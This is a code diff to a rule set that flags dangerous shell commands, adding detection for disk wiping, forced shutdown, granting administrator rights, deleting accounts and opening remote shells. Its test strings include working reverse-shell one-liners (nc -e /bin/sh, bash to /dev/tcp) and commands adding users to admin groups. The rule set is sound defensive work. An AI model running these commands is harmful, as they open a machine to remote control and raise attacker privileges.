@@ -16,6 +16,9 @@ const unlessListing =
 const only = (command: Command, ...words: string[]) =>
   command.args.length === 1 && words.includes(command.args[0]!.value)
 
+const namesAdministrators = ({ args }: Command) =>
+  args.some(({ value }) => /(?:^|[,=])(?:sudo|wheel|admin|administrators)(?:,|$)/i.test(value))
+
 export const systemRules: CommandRule[] = [
   {
     id: 'privilege/elevate',
@@ -40,7 +43,8 @@ export const systemRules: CommandRule[] = [
     when: {
       [`mkfs mke2fs mkdosfs mkntfs mkexfatfs mkreiserfs mkudffs mkswap newfs newfs_apfs newfs_hfs newfs_msdos newfs_exfat`]:
         (command) => command.operands.length > 0 && !(command.name === 'mke2fs' && command.has('-n')),
-      'blkdiscard nwipe cfdisk cgdisk diskpart pvcreate pvremove vgremove lvremove lvreduce delpart': '',
+      'blkdiscard nwipe cfdisk cgdisk diskpart pvcreate pvremove vgremove lvremove lvreduce delpart steamos-factory-reset':
+        '',
       wipefs: '-a|--all|-o|--offset !-n|--no-act',
       'fdisk gdisk': '* !-l|--list|-x|-s',
       sfdisk: '* !-l|--list|-d|--dump|-J|--json|-s|-F|--list-free|-V|--verify|-n|--no-act|-g',
@@ -76,6 +80,9 @@ export const systemRules: CommandRule[] = [
       btrfs: 'sub*|device del*|remove',
       gpart: 'destroy|delete',
       bcachefs: 'format',
+      ndctl: 'destroy-namespace|sanitize-dimm',
+      fastboot: 'erase|format|flash',
+      udisksctl: 'format',
       asr: '--erase',
       format: (command) => /^[a-z]:\\?$/i.test(command.operand(0)) || command.has('/fs'),
       cipher: '/w',
@@ -108,9 +115,11 @@ export const systemRules: CommandRule[] = [
       ],
       'init telinit': '0|1|6',
       kexec: '-e|--exec',
+      'invoke-cimmethod invoke-wmimethod': ({ args }) =>
+        args.some(({ value }) => /^(?:win32)?(?:shutdown|reboot)$/i.test(value)),
       launchctl: 'reboot',
       pmset: 'sleepnow',
-      wmic: 'os ... reboot|shutdown',
+      wmic: 'os ... reboot|shutdown|win32shutdown',
       osascript: (command) =>
         command.args.some(({ value }) => /(?:System Events|Finder)" to (?:shut down|restart)/i.test(value)),
     },
@@ -131,19 +140,42 @@ export const systemRules: CommandRule[] = [
     notMatch: ['crontab -l'],
   },
   {
-    id: 'system/accounts',
+    id: 'privilege/grant-access',
     level: 'high',
-    en: 'Changes who can log in to a machine, or with what rights.',
-    zh: '更改谁可以登录计算机，或登录后的权限。',
+    en: 'Gives an account administrator rights, or a key the right to log in.',
+    zh: '授予账户管理员权限，或授予密钥登录权限。',
     when: {
-      'useradd adduser usermod userdel deluser groupdel delgroup chpasswd gpasswd vipw newusers': '!-D',
-      passwd: '!-S|--status',
+      'usermod useradd adduser gpasswd dseditgroup add-localgroupmember': namesAdministrators,
+      'net net1': (command) => command.has('/add') && namesAdministrators(command),
       'ssh-copy-id': '!-n',
-      'net net1': 'user|localgroup /add|/delete|/active',
-      'new-localuser set-localuser remove-localuser add-localgroupmember': '',
+      'vipw chpasswd': '',
     },
-    match: ['usermod -aG wheel dev', 'PS> net localgroup Administrators dev /add'],
-    notMatch: ['getent passwd dev'],
+    match: ['usermod -aG wheel dev', 'ssh-copy-id dev@example.com', 'PS> net localgroup Administrators dev /add'],
+    notMatch: ['getent group wheel'],
+  },
+  {
+    id: 'system/delete-account',
+    level: 'high',
+    deletes: true,
+    en: 'Deletes a user account.',
+    zh: '删除用户账户。',
+    when: { 'userdel deluser remove-localuser': '', 'net net1': 'user /delete' },
+    match: ['userdel -r build', 'PS> Remove-LocalUser build'],
+  },
+  {
+    id: 'remote/open-shell',
+    level: 'high',
+    en: 'Lets whoever is at the other end of a connection run commands here.',
+    zh: '允许网络连接另一端的人在本机执行命令。',
+    when: {
+      'nc ncat netcat': '-e|-c|--exec|--sh-exec',
+      socat: ({ args }) =>
+        args.some(({ value }) => /^(?:exec|system|shell)\b/i.test(value)) &&
+        args.some(({ value }) => /^(?:tcp|udp|openssl|ssl|proxy|socks)/i.test(value)),
+      bash: ({ redirects }) => redirects.some(({ target }) => /^\/dev\/(?:tcp|udp)\//.test(target.value)),
+    },
+    match: ['nc -l -p 4444 -e /bin/sh', 'bash -i >& /dev/tcp/example.com/4444 0>&1'],
+    notMatch: ['nc -z localhost 8080'],
   },
   {
     id: 'system/disable-protection',
@@ -186,6 +218,7 @@ export const systemRules: CommandRule[] = [
     when: {
       chmod: (command) =>
         command.operands.slice(0, 2).some(({ value }) => value.length < 40 && WORLD_WRITABLE.test(value)),
+      'mkdir install': (command) => WORLD_WRITABLE.test((command.value('-m', '--mode') ?? '').slice(0, 40)),
       'icacls cacls': (command) =>
         command.has('/grant', '/g') &&
         command.operands.some(({ value }) => /^(?:everyone|\*S-1-1-0):.*\b[FM]\b/i.test(value)),
